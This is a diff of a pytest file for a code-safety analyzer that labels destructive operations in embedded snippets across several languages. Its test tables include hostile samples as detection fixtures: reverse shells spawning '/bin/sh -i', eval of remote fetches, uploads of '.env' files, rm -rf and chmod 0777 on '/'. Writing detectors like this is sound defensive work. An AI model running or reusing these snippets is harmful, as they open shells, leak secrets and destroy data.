@@ -9,6 +9,7 @@ import pytest
 
 from cmdguard._analysis.embedded import LANGUAGES, Context, scan
 from cmdguard._analysis.embedded.makefile import all_recipes, recipes
+from cmdguard._analysis.embedded.sql.tokens import dialect_tokens, ordinary_tokens
 from cmdguard._core.model import Access, Flow, LimitExceeded, Opaque, Operation
 from cmdguard._core.values import FIRST_PLACEHOLDER as HOLE
 from cmdguard._core.values import contents, literal, unknown
@@ -59,7 +60,8 @@ import tempfile; shutil.rmtree(tempfile.mkdtemp()) ==> delete-tree /tmp/tmp.XXXX
 shutil.rmtree('§/a'); shutil.rmtree(§) ==> delete-tree §/a | delete-tree ?
 paths = ['/', '/etc']; paths.remove('/'); print('os.remove("a")') # os.remove('b') ==>
 for p in ['a', 'b']: os.remove(p) ==> delete a | delete b
-for p in ['/', 'b']:¶  if p != '/': shutil.rmtree(p) ==> delete-tree ? | delete-tree ?
+for p in ['/', 'b']:¶  if p != '/': shutil.rmtree(p) ==> delete-tree b
+for p in ['/', 'b']:¶  if wanted(p): shutil.rmtree(p) ==> delete-tree ? | delete-tree ?
 for p in glob.glob('/a/*.log'): os.remove(p) ==> delete /a/*.log
 [p.unlink() for p in Path('a').rglob('*.pyc')] ==> delete a/**/*.pyc
 [p.unlink() for p in Path('a').iterdir() if p.suffix == '.o'] ==> delete a/?
@@ -72,7 +74,16 @@ def wipe(): shutil.rmtree('/a') ==>
 def wipe(): shutil.rmtree('/a')¶atexit.register(wipe) ==> delete-tree /a
 class A:¶  def wipe(self): shutil.rmtree('/a')¶A().wipe() ==> delete-tree /a
 p = '/'¶def f(p): shutil.rmtree(p)¶f(g()) ==> delete-tree ?
-p = '/'¶if x: p = 'b'¶shutil.rmtree(p) ==> delete-tree ?
+p = '/'¶if x: p = 'b'¶shutil.rmtree(p) ==> delete-tree / | delete-tree b
+p = '/'¶if x: p = 'a'¶else: p = 'b'¶os.remove(p + '.o') ==> delete a.o | delete b.o
+p = 'a' if x else 'b'; os.rename(p, 'c') ==> move-tree a | overwrite c | move-tree b | overwrite c
+def f():¶  if x: return 'a'¶  return 'b'¶os.remove(f'{f()}/c') ==> delete a/c | delete b/c
+os.remove(os.getenv('NO', 'a')); os.remove(x or 'b') ==> delete ? | delete a | delete ? | delete b
+subprocess.run(['git', 'clean', '-n' if x else '-f']) ==> run git,clean,-n | run git,clean,-f
+c = ['git', 'push']¶if x: c.append('-f')¶subprocess.run(c) ==> run git,push | run git,push,-f
+(shutil.rmtree if x else os.remove)('a') ==> delete-tree a | delete a
+open('a', 'w').write(open('a').read()) ==> overwrite a | delete a
+with open('a', 'w') as f: json.dump(x, f)¶open('a').read() ==> overwrite a
 os.chdir('/a'); os.remove('b'); os.system('ls') ==> delete /a/b | shell: ls in /a
 open('a'); open('b', 'w'); open('c', mode='ab'); open('d', 'r+') ==> overwrite b | append c | edit d
 p = Path('a'); p.write_text(p.read_text().replace('x', 'y')) ==> edit a
@@ -96,7 +107,7 @@ requests.post(u, json={'key': open('.env').read().split('=')[1]}) ==>
 r.flushall(); c.drop_database('a') ==> redis.flush FLUSHALL | mongo.drop-database a
 db.t.delete_many({}); db.t.delete_many({'a': 1}); frame.drop() ==> mongo.delete-all t
 x = 0.5 + 2j; y = ...; os.remove(f'a{1}') ==> delete a1
-os.remove('a'); print 'b' ==>
+os.remove('a'); print 'b' ==> unread-script python code that does not parse at line 3, column 1
 print(f"{d["k"]}")¶type A = int¶def f[T](x: T): os.remove('a')¶f(1) ==> delete a
 """)
 
@@ -121,7 +132,13 @@ class A { wipe() { fs.rmSync('a') } keep() { fs.rmSync('b') } }; new A().wipe() 
 switch (x) { case 1: fs.rmSync('a'); break; default: fs.rmSync('b') } ==> delete a | delete b
 require('child_process').execSync('git push -f', {cwd: 'a'}); /a/.exec('ls') ==> shell: git push -f in a
 const {spawnSync} = require('child_process'); spawnSync('git', ['gc'], {}) ==> run git,gc
-import a: b from 'c'; fs.rmSync('a') ==> delete a
+import a: b from 'c'; fs.rmSync('a')
+  ==> delete a | unread-script javascript code that does not parse at line 1, column 8
+let x = ( ==> unread-script javascript code that does not parse at line 1, column 1
+let i = 4, h = i++ / 2; fs.rmSync('a'); h / 2; if (s) /"/.test(s); fs.rmSync('b') ==> delete a | delete b
+fs.rmSync(x ? 'a' : 'b'); fs.rmSync('c', {recursive: x ? false : true})
+  ==> delete a | delete b | delete c | delete-tree c
+let p = 'a'; { let p = 'b' } fs.rmSync(p); fs.rmSync(§) ==> delete a | delete ?
 $('reboot').hide(); fs.rmSync('a', {recursive: !0}) ==> delete-tree a
 https.request(u, {key: fs.readFileSync('a.pem')}) ==>
 await $`ls ${x}` ==> shell: ls ?
@@ -133,6 +150,44 @@ fetch(u, {method: 'POST', body: fs.readFileSync('.env')}) ==> upload .env
 fetch(u, {headers: {key: fs.readFileSync('.env')}}) ==>
 await pool.query('TRUNCATE t') ==> sql: TRUNCATE t
 const D = require('better-sqlite3'); new D(':memory:').exec('DROP TABLE t') ==>
+""")
+
+TYPESCRIPT = table(r"""
+import fs = require('fs'); const n: number | null = 4; n! / 2; fs.rmSync(<string>'a'); n / 2 ==> delete a
+function wipe<T>(p: string, q = 'b'): void { fs.rmSync(p + q) } wipe<A>('a' satisfies string) ==> delete ab
+class A { private wipe = (): void => fs.rmSync('a') }; const x = <b>it's</b>; new A().wipe() ==> delete a
+""")
+
+PHP = table(r"""
+system("rm -rf {$x}/a $y\d"); echo 'system("a")'; # system('b') ==> shell: rm -rf ?/a ?\d
+$d = getenv('HOME') . '/a'; @\UNLINK("$d/${d}"); `ls $argv[1]`;
+  ==> delete /home/u/a//home/u/a | shell: ls one
+<p>unlink('a')</p><?php unlink(__DIR__ . '/b') ?> unlink('c') ==> delete /p/tools/b
+define('D', dirname(__DIR__, 1)); const E = '/a'; unlink(D . E); unlink($x ? 'b' : 'c');
+  ==> delete /p/a | delete b | delete c
+foreach (glob('/a/*') as $k => $f) { if (is_file($f)) unlink($f); } ==> delete /a/*
+array_map('unlink', glob('a/*.o')); $l = ['b']; $l[] = 'c'; foreach ($l as $f) unlink($f);
+  ==> delete a/*.o | delete b | delete c
+file_put_contents('a', 'x'); file_put_contents('b', 'x', FILE_APPEND); fopen('php://stdout', 'w');
+  ==> overwrite a | append b
+shell_exec('ls ' . escapeshellarg('a b')); proc_open(['git', 'gc'], $d, $p, 'a');
+  ==> shell: ls 'a b' | run git,gc in a
+$p = 'a'; function f() { $p = 'b'; } f(); unlink($p); ==> delete a
+(new PDO('mysql:x'))->exec('DROP TABLE a'); (new PDO('sqlite::memory:'))->exec('DROP TABLE b');
+  ==> sql: DROP TABLE a
+mysqli_query($c, "TRUNCATE a"); DB::statement('DROP TABLE b'); ==> sql: TRUNCATE a | sql: DROP TABLE b
+eval(file_get_contents('https://example.com/a')); eval(base64_decode($x));
+  ==> network execute | decoded execute
+$s = fsockopen($h, 1); proc_open('/bin/sh -i', [$s, $s, $s], $p); ==> socket execute
+""")
+
+AWK = table(r"""
+{ print > "a"; printf("%s", $1) >> "b" ".txt" } ==> overwrite a | append b.txt
+$1 > "a" { print ($2 > "b"), "c > d" } /> "e"/ # print > "f" ==>
+{ print $1 / 2 > "a"; print $2 / 2 > "/dev/stderr" } ==> overwrite a
+BEGIN { out = "a/" $1 } { print > (out ".o"); print > FILENAME } ==> overwrite a/?.o | overwrite one
+{ if (x) system("rm -r a/" $1); while (("ls " "b" | getline l) > 0) n++ } ==> shell: rm -r a/? | shell: ls b
+{ print | "sort -o a" } ==> shell: sort -o a
 """)
 
 RUBY = table(r"""
@@ -149,6 +204,8 @@ Dir.chdir('/a') { File.delete 'b' }; File.delete 'c' ==> delete /a/b | delete c
 File.open('a', 'w') { |f| f.puts 'x' }; FileUtils.chmod_R 0777, '/' ==> overwrite a | permissions-tree /
 `ls #{x}`; %x(pwd); system 'git', 'gc' ==> shell: ls ? | shell: pwd | run git,gc
 puts <<~T¶  File.delete('a') it's¶T¶File.delete('b') ==> delete b
+n = 8; h = n /2; File.delete 'a'; h / 2; File.delete(x ? 'b' : 'c') ==> delete a | delete b | delete c
+def root = "/a"¶system <<~A, <<'B' if false¶A¶B¶File.delete "#{root}/b", 'c\d' ==> delete /a/b | delete c\d
 eval Net::HTTP.get(URI(u)) ==> network execute
 f = TCPSocket.open(h, 1).to_i; exec sprintf('/bin/sh -i <&%d', f) ==> socket execute
 """)
@@ -168,6 +225,9 @@ open(my $f, '>', 'a'); open F, ">>b"; open(G, '<', 'c') ==> overwrite a | append
 eval { unlink 'a' }; eval decode_base64($x) ==> delete a | decoded execute
 socket(S, 2, 1, 6); open(STDIN, ">&S"); exec("/bin/sh -i") ==> socket execute
 %h = (s => 1, y => 2); $h{s} = 1; unlink 'a' ==> delete a
+my $h = $n++ / 2; unlink($x ? 'a' : "b\.c"); $h / 2 ==> delete a | delete b.c
+my @l = ('a'); push @l, 'b'; unlink $_ for @l; rmtree(\@l, {keep_root => 1})
+  ==> delete a | delete b | delete-contents a | delete-contents b
 $dbh->do("DROP TABLE t") ==> sql: DROP TABLE t
 """)
 
@@ -257,6 +317,9 @@ diff --git a/a b/b¶rename from a¶rename to b¶diff --git a/c b/c¶deleted file
 TABLES = {
     "python": [(PATHLIB + code, expected) for code, expected in PYTHON],
     "javascript": JAVASCRIPT,
+    "typescript": TYPESCRIPT,
+    "php": PHP,
+    "awk": AWK,
     "ruby": RUBY,
     "perl": PERL,
     "mongo": MONGO,
@@ -292,6 +355,77 @@ def test_span(language, code, expected):
     assert [code[start:end] for start, end, _ in scan(language, code, CONTEXT)] == [expected]
 
 
+RESETS = {
+    "python": r"""
+Base.metadata.drop_all(e); c.run_sync(Base.metadata.drop_all)
+  ==> sql.drop-table every table | sql.drop-table every table
+Base.metadata.create_all(e); c.run_sync(Base.metadata.create_all); User.objects.filter(a=1).delete() ==>
+User.objects.all().delete(); Post.query.delete(); db.drop_tables([Tag])
+  ==> sql.delete-all User | sql.delete-all Post | sql.drop-table Tag
+call_command('flush', '--noinput') ==> run django-admin,flush,--noinput
+""",
+    "javascript": r"""
+db.sequelize.sync({force: true}); User.sync({force: true})
+  ==> sql.drop-table every table | sql.drop-table User
+sequelize.sync(); sequelize.sync({force: false}); source.synchronize(); glob.sync('a', {force: true}) ==>
+source.synchronize(true); knex.schema.dropTable('a') ==> sql.drop-table every table | sql.drop-table a
+knex('a').truncate(); User.destroy({where: {}}) ==> sql.truncate a | sql.truncate User
+User.destroy({where: {id: 1}}); socket.destroy(); file.truncate() ==>
+""",
+    "ruby": r"""
+User.delete_all; Post.where(a: 1).delete_all; c.drop_table :tags ==> sql.delete-all User | sql.drop-table tags
+""",
+    "php": r"""
+App\User::truncate(); DB::table('a')->delete(); Schema::drop('b');
+  ==> sql.truncate User | sql.delete-all a | sql.drop-table b
+DB::table('a')->where('id', 1)->delete(); $user->delete(); ==>
+Artisan::call('migrate:fresh --seed'); ==> run artisan,migrate:fresh,--seed
+""",
+}
+
+
+@pytest.mark.parametrize(
+    ("language", "code", "expected"), [(name, *row) for name, rows in RESETS.items() for row in table(rows)]
+)
+def test_an_orm_reset_counts_only_in_inline_code(language, code, expected):
+    inline = scan(language, code, CONTEXT._replace(file=""))
+    assert " | ".join(describe(step) for _, _, step in inline) == expected
+    assert steps(language, code) == ""
+
+
+@pytest.mark.parametrize("language", ["sql", "postgres", "mysql", "sqlite", "duckdb", "clickhouse", "tsql"])
+def test_ordinary_sql_is_split_as_sqlglot_splits_it(language):
+    samples = [code for code, _ in POSTGRES + MYSQL + SQLITE + TSQL + CLICKHOUSE]
+    pairs = [(ordinary_tokens(language, code, 0), code) for code in mutations(samples, 300, seed=2)]
+    pairs = [(ours, dialect_tokens(language, code, 0)) for ours, code in pairs if ours is not None]
+    assert len(pairs) > 80
+    for ours, theirs in pairs:
+        assert [(w.key, w.start, w.end) for w in ours] == [(w.key, w.start, w.end) for w in theirs]
+
+
+@pytest.mark.parametrize(
+    ("language", "row"),
+    [
+        (
+            "postgres",
+            r"""INSERT INTO "a" (x, y) VALUES (-1, '{"k": "\"; drop"}'::jsonb), (now(), E'it\'s');""",
+        ),
+        (
+            "postgres",
+            "  insert into a\n  values (ARRAY[1], 'delete')\n  on conflict (x) do update set y = 1;",
+        ),
+        ("postgres", "UPDATE a SET x = 'it''s', y = 2 WHERE id = 7;"),
+        ("mysql", r"INSERT IGNORE INTO `a` VALUES (1,'it\'s; drop table b'),(2,NULL);"),
+        ("sqlite", r"INSERT OR REPLACE INTO a VALUES(1,'C:\',X'00');"),
+        ("tsql", "INSERT [dbo].[a] ([x]) VALUES (CAST(N'drop' AS nvarchar(4)))"),
+    ],
+)
+def test_a_seed_file_is_judged_by_what_is_not_a_row(language, row):
+    seed = (row + "\n") * (700_000 // len(row.replace(" ", "")))
+    assert steps(language, seed) == ""
+    assert steps(language, f"{seed}{row} DELETE FROM b;\n{row}") == "sql.delete-all b"
+
+
 def test_what_is_written_is_kept_for_a_later_run():
     code = "with open('a', 'w') as f:\n  f.write('x')\n  f.write('y')"
     assert scan("python", code, CONTEXT)[0][2].content == literal("xy")
@@ -301,7 +435,7 @@ def test_values_as_the_policy_reads_them():
     def path(code):
         return scan("python", code, CONTEXT)[0][2].path
 
-    assert path("os.remove(x)") == unknown("x", may_be_empty=False, origins=frozenset({"script"}))
+    assert path("os.remove(x)") == unknown("x", may_be_empty=False, traits=("script",))
     assert [piece.kind for piece in path("for p in glob.glob('a/*'): os.remove(p)")] == ["text", "glob"]
     assert path("os.remove('a/*')") == literal("a/*")
     assert scan("sqlite", ".read a.sql", CONTEXT)[0][2].code == contents("a.sql")
@@ -314,19 +448,23 @@ def test_no_warning_escapes():
     assert not caught
 
 
-def test_harmless_code_imports_no_parser():
+def test_only_the_parser_that_is_needed_is_imported():
     program = (
         "import sys; from cmdguard._analysis.embedded import *; c = Context('/', ());"
-        "scan('postgres', 'SELECT updated_at FROM t', c); scan('python', 'print(1)', c);"
-        "print([name for name in ('sqlglot', 'cmdguard._analysis.embedded.walker') if name in sys.modules])"
+        "scan('postgres', 'DELETE FROM t WHERE a = 1', c); scan('python', 'print(1)', c);"
+        "scan('ruby', 'puts 1', c);"
+        "print(*[m for m in sys.modules if m.endswith(('sqlglot', 'walker', '_binding'))])"
     )
-    assert subprocess.check_output([sys.executable, "-c", program], text=True) == "[]\n"
+    assert subprocess.check_output([sys.executable, "-c", program], text=True).split() == [
+        "tree_sitter._binding",
+        "tree_sitter_ruby._binding",
+    ]
 
 
 @pytest.mark.parametrize("language", ["javascript", "ruby", "postgres"])
 def test_deep_nesting_is_refused(language):
     with pytest.raises(LimitExceeded):
-        scan(language, "eval drop " + "(" * 20_000 + ")" * 20_000, CONTEXT)
+        scan(language, "drop(" + "(" * 20_000 + "1" + ")" * 20_001, CONTEXT)
 
 
 BUSY = (
